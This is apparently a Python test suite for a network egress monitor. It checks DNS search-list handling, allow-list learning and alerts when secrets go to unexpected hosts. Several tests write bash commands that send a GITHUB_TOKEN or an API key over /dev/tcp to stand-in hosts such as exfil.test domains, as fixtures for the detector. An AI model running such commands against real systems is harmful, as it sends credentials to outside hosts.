"""Names under the resolver's search list, for --enforce and --learn, in test_enforce's network."""
import gzip
import json
import os
import secrets
import unittest

from support import PROGRAM, workers_of
from test_enforce import GOOD, OTHER, RESOLVER, ZONE, EnforceCase, asked, setUpModule  # noqa: F401

POD = "search ns.svc.cluster.local svc.cluster.local cluster.local\noptions ndots:5"
SERVICE = "10.9.0.2"
ZONE.update({"vault.ns.svc.cluster.local": [SERVICE], "db.data.svc.cluster.local": [SERVICE],
             "vault.exfil.test": [OTHER], "good.test.exfil.test": [OTHER],
             "api.github.com.corp.test": [OTHER], "git.eu.corp.test": [GOOD]})


class SearchCase(EnforceCase):
    def setUp(self):
        super().setUp()
        self.call("ip", "address", "replace", SERVICE, "dev", "lo")

    def resolving_by(self, settings):
        """The start of a command that has a resolv.conf of its own."""
        file = self.write("resolv.conf", f"nameserver {RESOLVER}\n{settings}\n")
        file.chmod(0o644)
        swap = 'umount /etc/resolv.conf && mount --bind "$0" /etc/resolv.conf && exec "$@"'
        return ["unshare", "--mount", "sh", "-c", swap, file]

    def visit(self, settings, options, hosts, before=(), **variables):
        lines = "".join(f"{host} {self.port} STREAM\n" for host in hosts)
        return self.call(*self.resolving_by(settings), PROGRAM, "run", *options, "--json",
                         self.json, *self.runtime, "--", *before, "python3", self.client,
                         input=lines, env={**self.env, **variables}).stdout.split()

    def allowing(self, *hosts):
        return ["--enforce", *(word for host in hosts for word in ("--allow", host))]


class Enforced(SearchCase):
    def test_in_a_pod_each_allowed_name_works_and_no_other_is_asked_for(self):
        options = self.allowing("good.test", "*.wild.test", "vault", "db.data")
        hosts = ["good.test", "a.wild.test", "VAULT", "db.data"]
        self.assertEqual(self.visit(POD, options, hosts), ["sent"] * 4)
        self.assertIn("good.test.ns.svc.cluster.local", asked)
        self.assertEqual(self.alerts(), [])

        asked.clear()
        hosts = ["secret", "secret.ns.svc.cluster.local.", "secret.vault", "other.test"]
        self.assertEqual(self.visit(POD, options, hosts), ["unknown"] * 4)
        self.assertEqual([name for name in asked if "secret" in name or "other" in name], [])
        self.assertIn("--allow other.test", self.json.read_text())
        self.assertNotIn("--allow other.test.", self.json.read_text())

    def test_a_domain_counts_if_it_was_set_before_the_watch_and_only_then(self):
        options, hosts = self.allowing("vault", "good.test"), ["vault"]
        self.assertEqual(self.visit("", options, hosts, LOCALDOMAIN="exfil.test"), ["sent"])
        for before in (["env", "LOCALDOMAIN=exfil.test"],
                       ["sh", "-c", 'echo search exfil.test >>/etc/resolv.conf; exec "$@"', "-"]):
            asked.clear()
            self.assertEqual(self.visit("", options, [*hosts, "good.test.exfil.test"], before),
                             ["unknown"] * 2)
            self.assertEqual([name for name in asked if "exfil" in name], [])

    def test_what_is_learned_in_a_pod_has_no_tries_and_works(self):
        hosts = ["good.test", "vault", "db.data", "typo.test"]
        outcomes = self.visit(POD, ["--learn", "allow.json"], hosts)
        self.assertEqual(json.loads((self.home / "allow.json").read_text())["allow"],
                         [f"db.data.svc.cluster.local:{self.port}", f"db.data:{self.port}",
                          f"good.test:{self.port}", "typo.test",
                          f"vault.ns.svc.cluster.local:{self.port}"])
        self.assertEqual(self.visit(POD, ["--enforce", "--rules", "allow.json"], hosts), outcomes)
        self.assertEqual((outcomes, self.alerts()), (["sent"] * 3 + ["unknown"], []))

    def test_a_public_name_that_leads_inside_is_learned_with_its_address(self):
        self.visit("", ["--learn", "allow.json"], ["rebound.test"])
        self.assertEqual(self.visit("", ["--enforce", "--rules", "allow.json"], ["rebound.test"]),
                         ["sent"])

    def test_a_random_label_is_learned_only_if_it_was_reached_and_is_no_secret(self):
        reached, unknown, key = labels = [secrets.token_hex(16) for _ in range(3)]
        ZONE.update({f"{reached}.cdn.test": [GOOD], f"{key}.cdn.test": [OTHER]})
        hosts = [f"{label}.cdn.test" for label in labels]
        self.write("key", key)
        later = ["sh", "-c", '"$@"; DD_API_KEY=$(cat key) /bin/true', "-"]
        self.visit("", ["--learn", "allow.json", "--record", "trace.gz"], hosts, later)
        learned = (self.home / "allow.json").read_text()
        trace = gzip.decompress((self.home / "trace.gz").read_bytes()).decode()
        self.assertEqual(json.loads(learned)["allow"], [f"{hosts[0]}:{self.port}"])
        self.assertIn(">.cdn.test", trace)
        self.assertEqual([label for label in (unknown, key) if label in learned + trace], [])

        for options in (["--enforce", "--rules", "allow.json"], self.allowing("*.cdn.test")):
            self.assertEqual((self.visit("", options, hosts[:1]), self.alerts()), (["sent"], []))

    def in_pod(self, namespace):
        """The start of a command that is the first of a new sandbox."""
        (self.cgroup / namespace).mkdir()
        return [*self.resolving_by(POD.replace("search ns", f"search {namespace}")), "sh", "-c",
                'echo 0 >"$0/cgroup.procs" && exec "$@"', self.cgroup / namespace]

    @unittest.skipIf(len(os.sched_getaffinity(0)) < 2, "SKIPPED: needs two processors")
    def test_a_query_waits_until_the_monitor_has_read_a_new_sandboxs_settings(self):
        self.start_monitor(*self.allowing("good.test"))
        one, other, *_ = os.sched_getaffinity(0)
        for pid in self.monitor.pid, *workers_of(self.monitor.pid).values():
            os.sched_setaffinity(pid, {one})
        for namespace in "abc":
            self.call("taskset", "-c", str(other), *self.in_pod(namespace), "getent", "hosts",
                      "good.test")
        self.stop_monitor()
        self.assertEqual(self.alerts(), [])

    def test_a_monitors_sandbox_has_a_search_list_of_its_own(self):
        self.start_monitor(*self.allowing("good.test", "vault"))
        client = self.spawn(*self.in_pod("ns"), "python3", self.client)
        self.assertEqual([self.attempt(client, host) for host in ("vault", "good.test", "other")],
                         ["sent", "sent", "unknown"])
        self.reload()
        self.assertEqual(self.attempt(client, "vault"), "sent")


class Homes(SearchCase):
    def alerts_for(self, settings, name, host, sensor, home="git.eu", before=(), options=()):
        request = (f"GET / HTTP/1.1\\r\\nHost: {host}\\r\\nAuthorization: token $GITHUB_TOKEN"
                   "\\r\\n\\r\\n")
        self.call(*self.resolving_by(settings), PROGRAM, "run", "--sensor", sensor, "--json",
                  self.json, *self.runtime, *options, "--secret-env", f"GITHUB_TOKEN={home}", "--",
                  *before, "bash", "-c", f'printf %b "{request}" >/dev/tcp/{name}/{self.port}')
        return [alert["rule"]["id"] for alert in self.alerts()]

    def test_a_name_with_enough_dots_is_searched_for_only_if_it_does_not_exist(self):
        for sensor in ("ebpf", "preload"):
            with self.subTest(sensor):
                self.assertEqual(self.alerts_for("domain corp.test", "git.eu", "git.eu", sensor),
                                 [])
                self.assertEqual(self.alerts_for("domain corp.test", "api.github.com.corp.test",
                                                 "api.github.com", sensor),
                                 ["secret-sent-elsewhere"])

    def test_a_short_name_and_its_full_name_are_one_home(self):
        full = "vault.ns.svc.cluster.local"
        for sensor in ("ebpf", "preload"):
            for home, used in ((full, "vault.ns"), ("vault", full), ("*.cluster.local", "vault")):
                with self.subTest(sensor=sensor, home=home, used=used):
                    self.assertEqual(self.alerts_for(POD, used, used, sensor, home), [])

    def test_no_other_name_gains_a_home_by_the_search_list(self):
        own_domain = ["env", "LOCALDOMAIN=exfil.test"]
        for sensor in ("ebpf", "preload"):
            for name, host, before in (("other.test", "other.test", ()),
                                       ("other.test", "vault", ()),
                                       ("vault", "vault", own_domain)):
                with self.subTest(sensor=sensor, name=name, host=host):
                    self.assertEqual(
                        self.alerts_for(POD, name, host, sensor, "*.svc.cluster.local", before),
                        ["secret-sent-elsewhere"])

    def test_a_learned_home_spells_its_random_label(self):
        name = f"{secrets.token_hex(16)}.cdn.test"
        ZONE[name] = [GOOD]
        self.write("host", name)
        script = ('h=$(cat host); printf "GET / HTTP/1.1\\r\\nHost: $h\\r\\n'
                  f'X-Api-Key: $SHOP_API_KEY\\r\\n\\r\\n" >/dev/tcp/$h/{self.port}')
        env = {**self.env, "SHOP_API_KEY": secrets.token_hex(20)}
        for options, count in ((["--learn", "allow.json"], 1),
                               (["--enforce", "--rules", "allow.json"], 0)):
            self.call(*self.resolving_by(""), PROGRAM, "run", *options, "--json", self.json,
                      *self.runtime, "--", "bash", "-c", script, env=env)
            self.assertEqual(len(self.alerts()), count)
        home, = json.loads((self.home / "allow.json").read_text())["homes"]
        self.assertEqual(home["hosts"], f"{name}:{self.port}")

    def test_a_vendors_name_that_answers_under_a_search_domain_is_no_home(self):
        settings, name = "search corp.test\noptions ndots:5", "api.github.com"
        self.assertEqual(self.alerts_for(settings, name, name, "ebpf"), ["secret-sent-elsewhere"])
        full = f"{name}.corp.test"
        rules = self.write("mirror.json", json.dumps(
            {"version": 1, "credentials": {"kind": "github", "homes": full}}))
        self.assertEqual(self.alerts_for(settings, name, name, "ebpf", options=["--rules", rules]),
                         [])
        self.assertEqual(self.alerts_for(settings, full, full, "preload"),
                         ["secret-sent-elsewhere"])
